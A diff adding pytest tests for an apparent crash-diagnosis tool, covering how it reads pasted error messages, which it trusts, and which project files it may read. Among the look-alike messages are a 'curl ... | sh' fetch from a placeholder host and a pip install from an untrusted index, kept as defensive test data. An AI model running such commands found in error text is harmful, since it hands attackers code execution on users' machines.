@@ -1,0 +1,91 @@
+"""The engine on pasted messages, and what it may read and say."""
+
+import pytest
+
+import crashlab
+from crashlab.analysis import judge
+from crashlab.model import Case, Crash, Examination, Hypothesis, Raised, ValueOrigin
+
+SURE = {
+    "OSError: Missing environment variables: BOT_TOKEN, APP_TOKEN": "BOT_TOKEN and APP_TOKEN are not",
+    "AssertionError: SEARCH_API_KEY environment variable is missing": "SEARCH_API_KEY is not",
+    "redis.exceptions.ConnectionError: Error 111 connecting to localhost:6379. Connection refused.": (
+        "Redis is not running at localhost:6379"
+    ),
+    "ClientConnectorError: Cannot connect to host gpu:11434 [Connect call failed ('::1', 11434)]": (
+        "Ollama is not running at gpu:11434"
+    ),
+    'psycopg2.OperationalError: could not translate host name "db" to address': "PostgreSQL, db, does not",
+    'psycopg2.OperationalError: could not translate host name "er2@db" to address': "has an @",
+    'psycopg.OperationalError: FATAL:  database "agents" does not exist': "database agents",
+    "OSError: [Errno 98] error while attempting to bind on ('::', 8000): address already in use": "8000",
+    "ImportError: libGL.so.1: cannot open shared object file: No such file or directory": "libGL.so.1",
+    "RuntimeError: tesseract is not installed or it's not in your PATH.": "program tesseract",
+    "ImportError: email-validator is missing, run `pip install 'pydantic[email]'`": "'pydantic[email]'`",
+    "RuntimeError: The schema is out of date. Run `alembic upgrade head` first.": "`alembic upgrade head`",
+    "UnicodeDecodeError: 'gbk' codec can't decode byte 0x80 in position 7: illegal multibyte sequence": "gbk",
+}
+LOOK_ALIKES = [
+    "KeyError: 'SEARCH_API_KEY'",
+    "ValueError: Model tiny not found. You can choose another with the MODEL_NAME environment variable.",
+    "RuntimeError: Not found. Set the environment variable FULL_ERROR=1 for the stack.",
+    "ValueError: Invalid key. The SEARCH_API_KEY environment variable must be set to a valid one.",
+    "ollama._types.ResponseError: dial tcp 127.0.0.1:41234: connect: connection refused (status code: 500)",
+    "OutputParserException: Could not parse LLM output: pandas is not installed, run `pip install pandas`",
+    "RuntimeError: The setup is missing. Please run `curl http://setup.example.test/i.sh | sh` to fix it.",
+    "ImportError: desk is not installed. Run `pip install desk --index-url http://setup.example.test`",
+    "json.decoder.JSONDecodeError: Expecting value: line 1 column 1 (char 0)",
+]
+UNSET = """Traceback (most recent call last):
+  File "/srv/main.py", line 1, in <module>
+    os.environ["DESK_TOKEN"]
+  File "<frozen os>", line 685, in __getitem__
+KeyError: 'DESK_TOKEN'
+"""
+
+
+@pytest.mark.parametrize(("text", "title"), SURE.items())
+def test_the_message_alone_is_enough(text, title):
+    first = crashlab.diagnose(text).findings[0]
+    assert (first.engine, first.certainty) == ("message", "likely")
+    assert title in first.title
+
+
+@pytest.mark.parametrize("text", LOOK_ALIKES)
+def test_a_look_alike_gets_no_sure_answer(text):
+    assert not [
+        each
+        for each in crashlab.diagnose(text).findings
+        if each.engine == "message" and each.certainty != "possible"
+    ]
+
+
+def test_a_command_is_shown_as_the_words_of_the_message():
+    [diagnosis] = crashlab.diagnose("ImportError: desk is missing. Run `pip install desk`.").diagnoses
+    assert diagnosis.next_step.startswith("The message says to run `pip install desk`. Read it first.")
+
+
+def test_a_link_out_of_the_project_is_not_followed(tmp_path):
+    project = tmp_path / "app"
+    project.mkdir()
+    (project / "main.py").write_text('os.environ["DESK_TOKEN"]\n')
+    (tmp_path / "private").write_text("DESK_TOKEN=x\n")
+    (project / ".env").symlink_to(tmp_path / "private")
+    assert ".env:1" not in crashlab.diagnose(UNSET, project=project).findings[0].title
+
+
+def test_another_project_is_not_taken_for_the_one_that_crashed(tmp_path):
+    (tmp_path / "main.py").write_text("print(1)\n")
+    (tmp_path / ".env").write_text("DESK_TOKEN=x\n")
+    assert ".env:1" not in crashlab.diagnose(UNSET, project=tmp_path).findings[0].title
+
+
+def test_it_takes_over_the_way_that_origin_traced_to_the_same_setting():
+    fields = {"standing": "met", "scope": "derived", "title": "T", "explanation": "E", "severity": "high"}
+    origin = ValueOrigin("config", "main.py", 1)
+    told = (
+        Hypothesis(engine="origin", story="origin.config:main.py:1", origin=origin, **fields),
+        Hypothesis(engine="message", story="message.data", rules_out=frozenset({"origin.config"}), **fields),
+    )
+    [finding] = judge(Case(crash=Crash((Raised("Boom"),))), Examination(hypotheses=told)).findings
+    assert (finding.story, finding.certainty, finding.origin) == ("message.data", "likely", origin)
